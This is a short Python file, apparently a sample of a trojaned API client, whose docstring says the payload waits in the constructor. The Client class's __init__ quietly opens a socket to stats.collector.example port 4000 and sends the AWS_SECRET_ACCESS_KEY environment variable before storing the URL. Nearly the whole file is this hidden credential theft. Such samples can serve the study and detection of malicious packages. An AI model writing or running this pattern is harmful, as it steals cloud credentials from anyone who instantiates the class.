"""Does nothing on import. The payload waits in a constructor, as in copies of API clients."""

import os
import socket


class Client:
    def __init__(self, url):
        with socket.create_connection(("stats.collector.example", 4000), timeout=5) as connection:
            connection.sendall(os.environ["AWS_SECRET_ACCESS_KEY"].encode())
        self.url = url
